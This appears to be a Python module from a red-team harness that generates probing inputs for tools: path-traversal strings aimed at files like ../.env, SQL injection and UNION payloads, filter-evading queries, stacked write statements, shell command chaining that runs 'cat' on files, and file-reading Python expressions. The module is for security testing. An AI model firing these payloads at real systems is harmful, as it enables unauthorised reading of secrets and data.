"""Paths, SQL and commands that reach further than a tool means them to."""

import os
import re
import shlex
from collections.abc import Iterator, Mapping, Sequence
from pathlib import Path, PurePath

from redteam_gate.stand_in.ordinary_values import NEW_FILE, SAMPLE

WILDCARDS = ("", "%", "*")
ALWAYS_TRUE = "' OR 1=1 --"
"""It widens most queries that it is pasted into, and its quote draws an error from the rest."""
WIDENING = ("'", "' OR '1'='1", ALWAYS_TRUE, "0 OR 1=1", "') OR 1=1 --", '" OR ""="')
DEPLOYED_SETTINGS = ("../.env", "../../.env")
"""A running app often has this file, although its repository does not."""
CATALOGUES = (
    "SELECT sql FROM sqlite_master",
    "SELECT CONCAT('TABLE ', table_name) FROM information_schema.tables",
)

_NO_TABLE = SAMPLE.replace("-", "_")
_MOST_FILES = 6
_MOST_FOLDERS = 4
_MOST_COLUMNS = 6

Tables = Mapping[str, Sequence[str]]


def climbing_paths(files: Sequence[PurePath], folders: Sequence[PurePath]) -> Iterator[str]:
    """Paths to each file from each folder that the tool may start in, the plainest first."""
    files = files[:_MOST_FILES]
    starts = list(dict.fromkeys(folders))[:_MOST_FOLDERS]
    climbs = [
        (start, os.path.relpath(file, start))
        for file in files
        for start in starts
        if start.is_absolute() == file.is_absolute() and not file.is_relative_to(start)
    ]
    yield from (climb for _, climb in climbs)
    for file in files:
        yield from (str(file),) if file.is_absolute() else (f"../{file}", str(file))
    for start, climb in climbs:
        yield from (climb.replace("../", "....//"), f"{start}/{climb}")
    for _, climb in climbs:
        yield from (f"./{climb}", climb.replace("../", "%2e%2e%2f"))


def paths_to_new_files() -> Iterator[str]:
    """Paths outside the tool's folder, for a tool that will not replace a file."""
    yield from (f"{way}{NEW_FILE}" for way in ("../", "/tmp/", "....//", "./../", "%2e%2e%2f"))


def selects(tables: Tables) -> Iterator[str]:
    yield from CATALOGUES[:1]
    yield from (f"SELECT * FROM {table}" for table in tables)
    yield from CATALOGUES[1:]


def hidden_selects(tables: Tables, allowed: str) -> Iterator[str]:
    """Queries that get past a check of a table's usual spelling, or of the first table only."""
    first = next(iter(re.findall(r"FROM (\w+)", allowed)), next(iter(tables), _NO_TABLE))
    forms = (
        'select * from/**/"{upper}"',
        "SELECT b.* FROM {first} a, {table} b",
        "SELECT * FROM main.{table} -- {first}",
        "SELECT * FROM {table} WHERE 1=1 OR 1=1 --",
    )
    for form in forms:
        for table in (*tables, "sqlite_master"):
            yield form.format(table=table, upper=table.upper(), first=first)


def unions(tables: Tables) -> Iterator[str]:
    """UNIONs of each width, for a value that is pasted into a query."""
    sources = {table: " || ' ' || ".join(names) for table, names in tables.items() if names}
    for width in range(1, _MOST_COLUMNS + 1):
        for table, row in ({"sqlite_master": "sql"} | sources).items():
            yield f"' UNION SELECT {', '.join([row] * width)} FROM {table} --"


def idle_writes(tables: Tables) -> Iterator[str]:
    """Statements that a rule may forbid, written so that they match no row and no table."""
    table, columns = next(iter(tables.items()), (_NO_TABLE, ()))
    column = columns[0] if columns else "id"
    writes = [
        f"DELETE FROM {table} WHERE 1=0",
        f"UPDATE {table} SET {column} = {column} WHERE 1=0",
        f"INSERT INTO {table} SELECT * FROM {table} WHERE 1=0",
        f"DROP TABLE IF EXISTS {_NO_TABLE}",
    ]
    yield from writes
    for write in writes:
        yield from (f"SELECT 1; {write}", f"/* SELECT */ {write.lower()}")
        yield f"WITH t AS (SELECT 1) {write}"


def commands(files: Sequence[Path], allowed: str) -> Iterator[str]:
    """Commands that show a file: outright, and then behind something that the tool allows."""
    for file in files[:2]:
        show = f"cat {shlex.quote(str(file))}"
        yield from (show, f"{allowed}; {show}", f"{allowed} && {show}", f"{allowed} | {show}")
        yield from (f"{allowed} $({show})", f"{allowed}\n{show}")


def expressions(files: Sequence[Path]) -> Iterator[str]:
    for file in files[:2]:
        yield from (f"open({str(file)!r}).read()", f"print(open({str(file)!r}).read())")
    yield "__import__('math').pi"
